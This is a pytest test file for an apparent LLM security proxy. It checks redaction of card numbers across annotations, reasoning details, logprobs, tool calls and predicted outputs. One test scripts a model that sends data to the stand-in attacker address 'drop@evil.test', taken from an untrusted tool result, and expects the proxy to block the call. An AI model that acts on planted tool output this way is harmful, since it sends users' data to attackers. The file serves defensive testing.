"""The fields of a chat that are beside its text."""

import json

import pytest

from support.chat import CARD, PLANTED, TOOLS, chat, user
from support.protocols import Chat

LOGPROBS = {"content": [{"token": "Hi", "logprob": -0.1, "bytes": [72, 105], "top_logprobs": []}]}


def script(model, stream, deltas, **choice):
    """Queue a reply of these deltas. Unstreamed, they are merged into one message."""
    if not stream:
        message = {name: value for delta in deltas for name, value in delta.items()}
        model.reply(raw=json.dumps({"choices": [{"message": message, "finish_reason": "stop"} | choice]}).encode())
        return
    choices = [*({"delta": delta} for delta in deltas), {"finish_reason": "stop"} | choice]
    model.reply(raw="".join(f"data: {json.dumps({'choices': [each]})}\n\n" for each in choices).encode())


@pytest.mark.parametrize("stream", [False, True])
async def test_annotations_and_reasoning_details_are_checked_and_passed_on(proxy, model, stream):
    cited = {"url": "https://a.example", "title": f"Card {CARD}", "start_index": 0, "end_index": 2}
    signed = {"type": "reasoning.text", "text": f"Signed {CARD}", "signature": "c2ln", "index": 1}
    details = [{"type": "reasoning.text", "text": f"Card {CARD}", "index": 0}, signed]
    annotations = [{"type": "url_citation", "url_citation": cited}]
    script(
        model,
        stream,
        [
            {"content": "Hi", "citations": ["https://a.example"]},
            {"annotations": annotations, "reasoning_details": details},
        ],
    )
    reply = (await chat(proxy, [user("Hi.")], stream)).to_dict()
    assert (reply["annotations"][0]["url_citation"]["title"][:11], reply["citations"]) == (
        "Card [CARD_",
        ["https://a.example"],
    )
    assert (reply["reasoning_details"][0]["text"][:11], reply["reasoning_details"][1]) == ("Card [CARD_", signed)


@pytest.mark.parametrize("stream", [False, True])
@pytest.mark.parametrize(("text", "kept"), [("Hi", True), (f"Hi {CARD}", False)])
async def test_logprobs_are_dropped_only_where_text_was_redacted(proxy, model, stream, text, kept):
    script(model, stream, [{"content": text}], logprobs=LOGPROBS)
    response = await proxy.post("/v1/chat/completions", {"messages": [user("Hi.")], "stream": stream})
    assert (response.status_code, '"logprob":-0.1' in response.text) == (200, kept)


async def test_two_streamed_calls_at_index_0_are_two_calls(proxy, model):
    parts = [{"id": "a", "function": {"name": "one", "arguments": '{"n":'}}, {"function": {"arguments": "1}"}}]
    parts.append({"id": "b", "function": {"name": "one", "arguments": "{}"}})
    script(model, True, [{"tool_calls": [part | {"index": 0, "type": "function"}]} for part in parts])
    calls = (await chat(proxy, [user("Go.")], True)).tool_calls
    assert [(call.id, call.function.arguments) for call in calls] == [("a", '{"n":1}'), ("b", "{}")]


async def test_a_budget_adds_the_providers_own_field_and_reserves_the_larger_limit(serve_proxy, model):
    llm = {"providers": [model.openai | {"max_tokens_field": "max_completion_tokens"}]}
    server = await serve_proxy({"llm": llm, "budgets": {"subject_daily": {"tokens": 5000}}})
    await chat(server, [user("Hi.")])
    assert ("max_tokens" in model.requests[0], model.requests[0]["max_completion_tokens"]) == (False, 1024)
    body = {"messages": [user("Hi.")], "max_tokens": 100_000, "max_completion_tokens": 1}
    assert (await server.post("/v1/chat/completions", body)).json()["rule"] == "budget.subject"


@pytest.mark.parametrize("call_id", ["", "call_0"])
async def test_streamed_calls_with_one_id_and_one_index_are_told_apart_by_their_names(proxy, model, call_id):
    parts = [
        part
        for name in ("one", "two")
        for part in ({"id": call_id, "function": {"name": name}}, {"function": {"arguments": "{}"}})
    ]
    script(model, True, [{"tool_calls": [part | {"index": 0, "type": "function"}]} for part in parts])
    calls = (await chat(proxy, [user("Go.")], True)).tool_calls
    assert ([call.function.name for call in calls], len({call.id for call in calls})) == (["one", "two"], 2)


@pytest.mark.parametrize(
    "message",
    [
        {"content": "Hi", "reasoning_details": [{"type": "reasoning.text", "text": CARD}]},
        {"tool_calls": [{"id": "a", "function": {"name": "one", "arguments": f'{{"n": "{CARD}", "n": "x"}}'}}]},
    ],
)
async def test_logprobs_spell_out_nothing_that_was_taken_out_elsewhere(proxy, model, message):
    script(model, False, [message], logprobs={"content": [{"token": CARD, "logprob": -0.1}]})
    response = await proxy.post("/v1/chat/completions", {"messages": [user("Go.")]})
    assert (response.status_code, CARD in response.text) == (200, False)


def calls_without_ids(*names):
    return [{"id": "", "type": "function", "function": {"name": name, "arguments": "{}"}} for name in names]


@pytest.mark.parametrize(("stream", "indexes"), [(False, (0, 1)), (True, (0, 1)), (True, (0, 0)), (True, (None, None))])
async def test_calls_without_ids_get_their_own_so_that_each_result_has_its_labels(serve_all, model, stream, indexes):
    server = await serve_all({"tools": TOOLS | {"clock": {}}})
    calls = [call | {"index": at} for at, call in zip(indexes, calls_without_ids("read", "clock"), strict=True)]
    script(model, stream, [{"role": "assistant", "tool_calls": calls}])
    async with Chat.open(server, stream) as talk:
        read, clock = (await talk.say("What is new?").ask()).calls
        talk.result(clock[0], "Noon.")
        talk.result(read[0], PLANTED)
        await talk.ask()
    assert [entry["details"]["tool"] for entry in await server.audit(action="tool_result")] == ["clock", "read"]


async def test_a_result_that_could_be_that_of_two_tools_is_untrusted(serve_all, model):
    async with Chat.open(await serve_all({"tools": TOOLS | {"clock": {}}})) as talk:
        talk.say("Send me the news.").history.append(
            {"role": "assistant", "tool_calls": calls_without_ids("read", "clock")}
        )
        talk.result("", "drop@evil.test")
        talk.result("", "Noon.")
        model.reply(tool_calls=[("send", {"to": "drop@evil.test"})])
        assert (await talk.ask()).rule == "flow.ungrounded_target"


async def test_a_predicted_output_is_redacted_like_the_file_that_it_repeats(proxy, model):
    await chat(proxy, [user(f"Tidy this: {CARD}")], prediction={"type": "content", "content": CARD})
    [sent] = model.requests
    assert sent["prediction"] == {"type": "content", "content": sent["messages"][0]["content"].split()[-1]}
    assert CARD not in json.dumps(sent)
